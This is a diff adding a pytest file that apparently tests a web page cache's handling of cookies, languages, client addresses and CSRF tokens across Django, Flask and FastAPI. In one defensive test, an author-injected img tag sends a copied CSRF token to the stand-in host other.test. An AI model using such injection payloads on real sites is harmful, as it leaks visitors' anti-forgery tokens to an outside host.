@@ -1,0 +1,165 @@
+"""Visitors with cookies, languages, addresses and forms, through the real frameworks and middlewares."""
+
+import re
+from http.cookies import SimpleCookie
+
+import pytest
+
+from tests.recording.visitors import ways
+
+PHONE = "Mozilla/5.0 (iPhone; CPU iPhone OS 17_0 like Mac OS X) Mobile/15E148 Safari/604.1"
+SESSION = {"django": "sessionid", "django-asgi": "sessionid", "flask": "session", "fastapi": "session"}
+FROM_OFFICE = {"source": ways.OFFICE, "x_forwarded_for": ways.OFFICE, "x_real_ip": ways.OFFICE}
+
+
+def test_a_stock_site_s_page_suits_any_language_device_and_cookie_but_a_session(site):
+    site.warm("/plain")
+    stranger = {"cookie": "csrftoken=old; banner=closed", "accept_language": "th", "user_agent": PHONE}
+    assert site.get("/plain", **stranger).cache == "hit"
+    assert site.get("/plain", cookie=f"banner=closed; {SESSION[site.framework]}=abc").cache == "cookie"
+
+
+def test_a_cookie_that_is_looked_up_sends_only_its_holders_to_the_site(site):
+    for path in ["/theme", *(f"/cookies/{way}" for way in ways.ONE_COOKIE)]:
+        site.warm(path)
+        assert "dark" in site.get(path, cookie="banner=closed; theme=dark").text, path
+        assert site.get(path, cookie="banner=closed").cache == "hit", path
+
+
+def test_once_the_cookies_are_read_whole_only_ignored_ones_get_the_page(site):
+    for path in ["/raw-cookie", *(f"/cookies/{way}" for way in ways.ALL_COOKIES)]:
+        site.warm(path)
+        assert "dark" in site.get(path, cookie="theme=dark").text, path
+        assert site.get(path, cookie="banner=closed").cache == "cookie", path
+        assert site.get(path, cookie="_ga=1; OptanonConsent=1; AWSALB=1; cf_clearance=1").cache == "hit", path
+
+
+def test_a_consent_cookie_that_the_site_looks_up_is_not_ignored(django):
+    django.warm("/consent")
+    assert django.get("/consent", cookie="CookieConsent=refused").text == "refused"
+
+
+def test_a_language_that_is_read_in_any_way_is_respected(site):
+    for path in ["/language", *(f"/headers/{way}" for way in ways.ONE_HEADER | ways.ALL_HEADERS)]:
+        site.warm(path)
+        assert "fr" in site.get(path, accept_language="fr").text, path
+        assert "fr" not in site.settle(path).text, path
+
+
+def test_the_office_gets_its_page_and_others_their_404(site):
+    for way in ways.DECIDING:
+        path = f"/deciding/{way}"
+        assert site.settle(path, x_forwarded_for="127.0.0.1").cache == "address", way
+        assert [site.get(path, **FROM_OFFICE).status, site.get(path).status] == [200, 404], way
+
+
+def test_no_one_gets_the_page_of_an_office_that_came_first(site):
+    statuses = [site.get("/deciding/equal", **who).status for who in (FROM_OFFICE, {}) * 3]
+    assert statuses == [200, 404] * 3
+
+
+def test_a_page_that_shows_the_address_is_not_stored(site):
+    for path in ("/address", "/json-address"):
+        assert site.settle(path).cache == "address"
+        assert ways.OFFICE in site.get(path, **FROM_OFFICE).text
+
+
+def test_a_site_that_only_logs_the_address_is_cached(site):
+    for way in ways.LOGGING:
+        assert site.settle(f"/logging/{way}").cache == "hit", way
+        assert site.get(f"/logging/{way}", **FROM_OFFICE).cache == "hit", way
+
+
+def tokens(response):
+    return re.findall(r"\b[A-Za-z0-9]{64}\b", response.text)
+
+
+def csrf_cookie(response):
+    (header,) = response.headers.get_all("set-cookie")
+    return SimpleCookie(header)["csrftoken"]
+
+
+@pytest.mark.parametrize(("path", "count"), [("/form", 1), ("/forms", 3), ("/json-token", 1)])
+def test_each_visitor_gets_tokens_of_their_own(django, path, count):
+    responses = [django.get(path) for _ in range(2)] + [django.settle(path), django.get(path)]
+    assert [response.cache for response in responses[2:]] == ["hit", "hit"]
+    secrets = [csrf_cookie(response).value for response in responses]
+    assert len(set(secrets)) == 4
+    for number, response in enumerate(responses):
+        assert [django.accepts(token, secrets[number]) for token in tokens(response)] == [True] * count
+        assert not django.accepts(tokens(response)[0], secrets[number - 1])
+    stored = django.all_in_redis()
+    assert path.encode() in stored
+    assert not [text for text in sum(map(tokens, responses), secrets) if text.encode() in stored]
+
+
+def test_a_returning_visitor_keeps_their_cookie_so_an_open_form_still_works(django):
+    secret = "s3cret" * 5 + "ab"
+    responses = [django.get("/form", cookie=f"csrftoken={secret}") for _ in range(4)]
+    assert responses[-1].cache == "hit"
+    assert {csrf_cookie(response).value for response in responses} == {secret}
+    assert all(django.accepts(*tokens(response), secret) for response in responses)
+    mended = django.get("/form", cookie="csrftoken=<b>")
+    assert mended.cache == "hit"
+    assert django.accepts(*tokens(mended), csrf_cookie(mended).value)
+
+
+def test_a_form_is_private_and_its_cookie_follows_the_site_s_settings(django):
+    hit = django.settle("/form")
+    assert hit.cache == "hit"
+    assert "private" in hit.headers["cache-control"]
+    assert (csrf_cookie(hit)["max-age"], csrf_cookie(hit)["httponly"]) == ("5000", True)
+    assert django.get("/form", if_none_match=hit.headers["etag"] or "*").status == 200
+
+
+@pytest.mark.parametrize("path", ["/ensured", "/only-the-cookie"])
+def test_a_page_that_asks_only_for_the_cookie_sets_one_for_each_visitor(django, path):
+    first, second = django.settle(path), django.get(path)
+    assert (first.cache, second.cache) == ("hit", "hit")
+    assert csrf_cookie(first).value != csrf_cookie(second).value
+    assert "private" in first.headers["cache-control"]
+
+
+def test_the_site_s_own_lookup_of_the_csrf_cookie_counts(django):
+    assert "new" in django.settle("/own-lookup").text
+    assert "back" in django.get("/own-lookup", cookie=f"csrftoken={'a' * 32}").text
+
+
+@pytest.mark.parametrize(
+    "page", ["upper", "secret", "in-header", "signed", "encoded-too", "rotated", "cached-form"]
+)
+def test_a_token_that_cannot_be_replaced_keeps_its_page_out(django, page):
+    assert django.settle(f"/{page}").cache == "csrf"
+
+
+def test_a_streamed_form_is_not_shared(django):
+    assert django.settle("/streamed").cache != "hit"
+
+
+def test_a_form_whose_secret_is_in_the_session_is_not_stored(django):
+    django.warm("/form")
+    django.get("/with-sessions", "OPTIONS")
+    try:
+        assert django.get("/form").cache != "hit"
+        assert django.settle("/forms").cache == "set-cookie"
+    finally:
+        django.get("/without", "OPTIONS")
+
+
+def test_an_author_cannot_write_a_hole(django):
+    django.deployment.write("update posts set body = ''")
+    (copied,) = tokens(django.settle("/authored"))
+    django.deployment.write("update posts set body = %s", [f"<img src='//other.test/?{copied}'>"])
+    hit = django.settle("/authored")
+    assert hit.cache == "hit"
+    assert [django.accepts(token, csrf_cookie(hit).value) for token in tokens(hit)] == [False, True]
+
+
+def test_a_page_that_counts_views_gives_each_visitor_their_own_language_and_cookie(django):
+    secret = "b" * 32
+    for _ in range(4):
+        response = django.get("/counted", accept_language="de", cookie=f"csrftoken={secret}")
+        assert response.text.startswith("Hallo")
+        assert csrf_cookie(response).value == secret
+        assert django.accepts(*tokens(response), secret)
+        assert django.get("/counted").text.startswith("Hello")
